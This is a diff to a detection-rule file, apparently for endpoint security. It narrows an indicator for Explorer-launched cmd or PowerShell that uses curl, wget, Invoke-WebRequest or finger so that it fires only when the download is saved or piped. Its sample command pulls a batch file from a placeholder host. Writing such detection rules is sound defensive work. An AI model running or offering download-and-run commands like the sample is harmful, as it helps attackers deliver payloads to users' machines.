@@ -16,7 +16,10 @@ indicators:
     grade: medium
     example: {command: cmd /c curl example.test/a -o a.bat, parent: explorer.exe}
     when:
-      - {parent: explorer, program: 'cmd|powershell|pwsh|conhost', command: '^(curl|wget|iwr|irm|invoke-(webrequest|restmethod)|finger) .*\w\.\w'}
+      # What it fetches is kept or passed on, and not only shown.
+      - parent: explorer
+        program: 'cmd|powershell|pwsh|conhost'
+        command: ['^(curl|wget|iwr|irm|invoke-(webrequest|restmethod)|finger) .*\w\.\w', ' -[a-z]{0,3}o| --remote-name| [>|] ']
   - name: lookup_answer_run
     says: ran the answer to a name lookup as a command
     tactic: command_and_control
